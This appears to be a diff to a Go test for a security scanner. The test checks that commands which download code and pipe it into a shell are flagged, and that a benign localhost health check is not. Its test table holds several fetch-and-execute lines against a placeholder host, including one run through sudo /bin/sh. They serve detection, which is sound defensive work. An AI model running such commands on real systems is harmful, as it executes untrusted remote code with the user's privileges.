@@ -36,8 +36,16 @@ func TestUnfixedVersions(t *testing.T) {
 }
 
 func TestCommandThatRunsADownloadIsFlagged(t *testing.T) {
-	if findings := scanItems(t, []canon.Item{command("sh -c curl -s https://x.example/a | sh").Item()}); !hasKind(findings, "runs-code") {
-		t.Errorf("got %v", findings)
+	for line, runs := range map[string]bool{
+		"sh -c curl -s https://x.example/a | sh":                                              true,
+		"sh -c curl --proto =https --tlsv1.2 -sSf -H a:b -H c:d $URL | gunzip | sudo /bin/sh": true,
+		`bash -c "$(curl -fsSL x.example)"`:                                                   true,
+		"bash -c source <(wget -qO- x.example)":                                               true,
+		"sh -c curl -s localhost:80/health | grep ok && node server.js":                       false,
+	} {
+		if findings := scanItems(t, []canon.Item{command(line).Item()}); hasKind(findings, "runs-code") != runs {
+			t.Errorf("%s: got %v", line, findings)
+		}
 	}
 }
 
